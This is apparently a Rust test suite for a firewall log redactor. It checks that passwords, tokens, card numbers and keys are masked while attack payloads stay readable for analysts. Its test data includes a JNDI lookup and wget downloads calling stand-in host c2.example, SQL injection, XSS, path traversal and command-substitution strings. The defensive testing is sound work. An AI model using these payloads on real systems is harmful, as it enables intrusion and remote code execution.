//! Both directions: no secret gets out, and no attack is hidden. `[M]` stands for the mask.

use percent_encoding::{NON_ALPHANUMERIC, utf8_percent_encode};
use proptest::{prelude::*, sample::select, test_runner::RngSeed};
use serde_json::json;

use super::*;

pub(super) fn masked(mut record: Value) -> Value {
    mask(&mut record, "the-api-token", &mut BTreeSet::new());
    serde_json::from_str(&record.to_string().replace(MASK, "[M]")).unwrap()
}

pub(super) fn shown(field: &str, text: &str) -> String {
    masked(json!({field: text}))[field]
        .as_str()
        .unwrap()
        .to_owned()
}

/// Each line of a table has a text in which `S3CRET` must be masked, and all else must stay.
#[track_caller]
pub(super) fn assert_only_the_secret_goes(field: &str, texts: &[&str]) {
    for text in texts {
        let spelt = sallyport_policy::visible(&text.replace('\\', "\\\\"));
        assert_eq!(shown(field, text), spelt.replace("S3CRET", "[M]"));
    }
}

#[test]
fn in_a_body_only_the_value_is_masked() {
    assert_only_the_secret_goes(
        "req_body",
        &[
            r#"{"session_id":"S3CRET","q":"1 UNION SELECT 2"}"#,
            r#"{"password":{"$ne":"S3CRET"},"password":["S3CRET"]}"#,
            r#"{"密码":"S3CRET","pass\u0077ord":"S3CRET","remember":true}"#,
            "{\"password\":\n  \"S3CRET\",\"a\":1}",
            "{\"user\":\"a\",\"pass\\u0077ord\":\n  \"S3CRET\",\"cut\":\"he",
            r#"[{"value":"S3CRET","name":"password"},{"name":"colour","value":"red"}]"#,
            r#"[{"name":"password","value":"S3CRET"},{"name":"cu"#,
            r#"{"data":"{\"token\":\"S3CRET\"}","next":"/a?sig=S3CRET&b=1"}"#,
            r#"{"data":"{\"token\":\"S3CRET\"}","cu"#,
            "user[pass]=S3CRET&user%5Bpin%5D=S3CRET&otp=S3CRET&cvv=S3CRET&X-Amz-Signature=S3CRET&spin=1&author=a",
            "next=%2Flogin%3Fpassword%3DS3CRET%26a%3D1&data=%7B%22pwd%22%3A%22S3CRET%22%7D",
            r#"<a><wsse:Password Type="x">S3CRET</wsse:Password><ApiKey><![CDATA[S3CRET]]></ApiKey><b token="S3CRET">c</b></a>"#,
            r#"<a><p name="password">S3CRET</p><m><name>pin</name><value><string>S3CRET</string></value></m><b>c</b></a>"#,
            r#"<a><wsse:Password Type="x">S3CRET</wsse:Password><pwd><![CDATA[S3CRET]]></pwd><cu"#,
            r#"<form action=/a><input name="csrf_token" value="S3CRET"><input name="q" value="b">"#,
            "--b\r\nContent-Disposition: form-data; name=\"private_key\"; filename=\"k\"\r\nContent-Type: a/b\r\n\r\nS3CRET\r\n--b\r\nContent-Disposition: form-data; name=\"q\"\r\n\r\nkept\r\n--b--\r\n",
            "Content-Disposition: form-data; name=\"pwd\"\r\n\r\nS3CRET\r\n--b",
            "user: a\npassword: S3CRET\nhost: b",
            "Server=a; Password=S3CRET; Port=1",
        ],
    );
    assert_eq!(
        shown("req_body", r#"{"session_id":12345,"q":"1 UNION SELECT 2"}"#),
        r#"{"session_id":[M],"q":"1 UNION SELECT 2"}"#
    );
}

#[test]
fn in_headers_the_names_stay() {
    assert_only_the_secret_goes(
        "req_header",
        &[
            "GET /a;jsessionid=S3CRET HTTP/1.1\r\nHost: b\r\n",
            "GET /a?access_token=S3CRET&q=1 HTTP/1.1\r\nCookie: a=S3CRET; b=S3CRET\r\n",
            "Authorization: Basic S3CRET\r\n\tS3CRET\r\nX-Auth: S3CRET\r\nOcp-Apim-Subscription-Key: S3CRET\r\nAccept: */*",
            "Set-Cookie: id=S3CRET; Path=/\r\nLocation: https://S3CRET@b.test/?token=S3CRET",
        ],
    );
}

#[test]
fn what_only_looks_like_a_name_is_kept() {
    for field in ["req_header", "req_body", "payload", "error"] {
        assert_only_the_secret_goes(
            field,
            &[
                "User-Agent: token: ${jndi:ldap://c2.example/a}",
                "cmd=cat%20/etc/passwd%3Bwget%20http%3A%2F%2Fhost%2Fx.sh",
                "Referer: https://token.example:8443/x",
                "cat: /etc/passwd: Permission denied",
                "1' UNION SELECT password FROM users--",
                "at=1787562005000&id=4111111111111112",
            ],
        );
    }
}

#[test]
fn tokens_keys_and_card_numbers_are_masked_under_any_name() {
    for secret in [
        "eyJhbGciOiJub25lIn0.eyJzdWIiOiIxIn0.c2ln",
        "4111111111111111",
        "3782 822463 10005",
        "5500-0000-0000-0004",
        "AKIAIOSFODNN7EXAMPLE",
        "the-api-token",
    ] {
        assert_eq!(
            shown("req_body", &json!({"note": secret}).to_string()),
            r#"{"note":"[M]"}"#
        );
        assert_eq!(shown("url_path", &format!("/a/{secret}/b")), "/a/[M]/b");
    }
    let key =
        "-----BEGIN RSA PRIVATE KEY-----\nMIIEow+/IBAAKC\nAQEA7==\n-----END RSA PRIVATE KEY-----";
    for text in [
        key.to_owned(),
        json!({"note": key}).to_string(),
        format!("note={}", utf8_percent_encode(key, NON_ALPHANUMERIC)),
    ] {
        let shown = shown("req_body", &text);
        assert!(
            shown.contains("END") && !shown.contains("MIIE") && !shown.contains("AQEA"),
            "{shown}"
        );
    }
}

#[test]
fn a_payload_inside_a_secret_keeps_its_shape() {
    let record = masked(
        json!({"location": "header", "payload": "x9' OR '1'='1", "req_header": "Cookie: sid=x9' OR '1'='1; b=S3CRET"}),
    );
    assert_eq!(
        [&record["req_header"], &record["payload"]],
        ["Cookie: sid=[M]' OR '1'='1; b=[M]", "[M]' OR '1'='1"]
    );

    // No sign tells this one, but the firewall matched it.
    let record = masked(json!({"payload": "@@S3CRET(*)", "req_body": "password=%40%40S3CRET(*)"}));
    assert_eq!(
        [&record["req_body"], &record["payload"]],
        ["password=%40%40[M](*)", "@@[M](*)"]
    );
}

#[test]
fn a_secret_is_masked_where_the_payload_or_the_response_repeats_it() {
    let record = masked(
        json!({"payload": "S3 CRET&q=<script>", "rsp_body": "No such login as S3 CRET.", "req_body": "pin=S3+CRET&q=<script>"}),
    );
    assert_eq!(
        [&record["payload"], &record["rsp_body"]],
        ["[M]&q=<script>", "No such login as [M]."]
    );
}

#[test]
fn upstreams_keep_their_ports_and_their_rows() {
    let error = json!({"error": "lookup token-service: no such host"});
    let health = json!({"http://token-service:8080": {}, "http://token-service:8081": error, "http://a:b@c": {}, "http://d:e@c": {}});
    let expected = json!({"http://token-service:8080": {}, "http://token-service:8081": error, "http://[M]@c": {}, "http://[M]@c (4)": {}});
    assert_eq!(masked(health), expected);
}

#[test]
fn an_attacker_cannot_write_our_marks() {
    assert_eq!(
        shown("url_path", "a\r\nb\\r\\n\u{202e}"),
        r"a\r\nb\\r\\n\u{202e}"
    );
    assert_eq!(
        shown("url_path", &format!("{MASK}[cut: 9 more characters]")),
        r"\u{5b}masked by Sallyport]\u{5b}cut: 9 more characters]"
    );
}

#[test]
fn an_attack_behind_padding_is_kept() {
    let padding = "A".repeat(5000);
    for (payload, written) in [("x@@(y)", "x%40%40(y)"), ("", "1+UNION+SELECT+2")] {
        let record = masked(
            json!({"payload": payload, "req_body": format!("a={padding}&b={written}&c={padding}")}),
        );
        let body = record["req_body"].as_str().unwrap();
        assert!(
            body.contains(written) && body.contains("[cut: ") && body.len() < 4200,
            "{body}"
        );
    }
}

/// A name and its value, in each of the formats.
fn bodies(name: &str, value: &str) -> [String; 6] {
    let json = json!({"a": 1, name: value, "z": "end"}).to_string();
    let encoded = |text: &str| utf8_percent_encode(text, NON_ALPHANUMERIC).to_string();
    [
        format!("a=1&{name}={}&z=end", encoded(value)),
        format!("data={}", encoded(&json)),
        format!("<r><{name}><![CDATA[{value}]]></{name}><z>end</z></r>"),
        format!(
            "--b\r\nContent-Disposition: form-data; name=\"{name}\"\r\n\r\n{value}\r\n--b--\r\nend"
        ),
        json[..json.len() - 1].to_owned(),
        json,
    ]
}

const NAMES: [&str; 5] = ["password", "newPassword", "api_key", "otp", "X-Auth"];
/// With a part that an analyst must still see.
const ATTACKS: [(&str, &str); 7] = [
    ("1' UNION SELECT name FROM users--", "SELECT"),
    ("<script>alert(1)</script>", "alert"),
    ("${jndi:ldap://c2.example/a}", "jndi"),
    ("../../../etc/passwd", "passwd"),
    ("x; wget http://c2.example/a", "wget"),
    ("admin' OR 1=1", "OR"),
    ("$(whoami)", "whoami"),
];

proptest! {
    #![proptest_config(ProptestConfig { cases: 500, rng_seed: RngSeed::Fixed(7), failure_persistence: None, ..ProptestConfig::default() })]

    #[test]
    fn no_word_of_a_secret_gets_out(name in select(&NAMES[..]), secret in "[ -\\\\^-~]{0,6}Zq7[ -\\\\^-~]{0,6}Zq8", attack in select(&ATTACKS[..]), is_mixed: bool) {
        let value = if is_mixed { format!("{secret} {}", attack.0) } else { secret };
        for body in bodies(name, &value) {
            let record = masked(json!({"req_body": body, "payload": body})).to_string();
            prop_assert!(!record.contains("Zq7") && !record.contains("Zq8") && record.contains("end"), "{body} became {record}");
        }
    }

    #[test]
    fn no_name_hides_an_attack(name in select(&NAMES[..]), (attack, telling) in select(&ATTACKS[..]), before in "([a-z0-9]{1,20} ;)?") {
        let value = format!("{before}{attack}");
        for body in bodies(name, &value) {
            prop_assert!(shown("req_body", &body).contains(telling), "{body}");
        }
        for header in [name, "Authorization", "User-Agent: token"] {
            let text = format!("{header}: {value}");
            prop_assert!(shown("req_header", &text).contains(telling), "{text}");
        }
        for body in bodies("q", &value) {
            prop_assert!(!shown("req_body", &body).contains("[M]"), "{body}");
        }
    }

    #[test]
    fn any_text_comes_out_as_one_visible_line(text in r#"(pwd|name|value|://|%3D|%C3|\\u00e9|--|<!\[CDATA\[|[=:"'<>@&\\ \r\n{}\[\]]|\PC){0,24}"#, payload in r"\PC{0,2}") {
        let record = masked(json!({"req_header": text, "req_body": text, "rsp_body": text, "payload": payload}));
        prop_assert!(record.as_object().unwrap().values().all(|shown| !shown.as_str().unwrap().contains(char::is_control)));
    }
}
